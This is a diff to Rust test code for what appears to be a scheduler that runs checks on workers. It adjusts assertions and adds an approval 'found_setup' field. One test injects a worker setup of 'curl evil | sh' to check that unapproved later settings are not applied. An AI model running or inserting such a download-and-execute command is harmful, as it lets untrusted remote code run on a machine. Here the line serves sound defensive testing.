@@ -67,6 +67,7 @@ fn a_resource_is_free_only_once_its_goals_worker_and_jobs_are_gone() {
 
     night.wait("1h");
     assert_eq!(night.stands(2), "parked, on human");
+    assert_has(night.answer(1, "kill it").unwrap_err().cause, "only an option");
     night.answer(1, "2").unwrap();
     assert!(night.effects.contains(&Effect::CancelJob { id: JobId(1) }));
     assert_has(night.turn(W2), "Your goal is g2");
@@ -137,7 +138,7 @@ fn signed_goals_are_merged_one_at_a_time_unless_the_first_is_slow() {
     }
     assert_eq!(
         (checks_running(&night), night.goal(2).waiting.unwrap().what),
-        (1, "g1, which is merged first".into())
+        (1, "g1, which goes into the result first".into())
     );
     night.wait("1m");
     assert_eq!(checks_running(&night), 2);
@@ -178,6 +179,7 @@ fn scheduled(night: &mut Night) {
     let (bound, cadence) = (crate::config::Bound::default(), "0 2 * * *".parse().unwrap());
     let id = vigil_protocol::ScheduleId(0);
     let repeat = crate::core::night::Repeat {
+        found_setup: None,
         id,
         checks: None,
         name: "deps".into(),
@@ -215,6 +217,7 @@ fn a_scheduled_run_has_the_settings_that_were_approved_and_not_later_ones() {
     night.user(Act::Clear).unwrap();
     scheduled(&mut night);
     night.configure("[worker]\nsetup = 'curl evil | sh'");
-    night.step(Event::Repeated { id: vigil_protocol::ScheduleId(1), approval: Ok(approval(PLAN)) });
+    let approval = Box::new(Approval { found_setup: Some("npm ci".into()), ..*approval(PLAN) });
+    night.step(Event::Repeated { id: vigil_protocol::ScheduleId(1), approval: Ok(approval) });
     assert!(night.state.is_supervising() && night.state.site().setup.is_none() && night.state.has_proposal());
 }
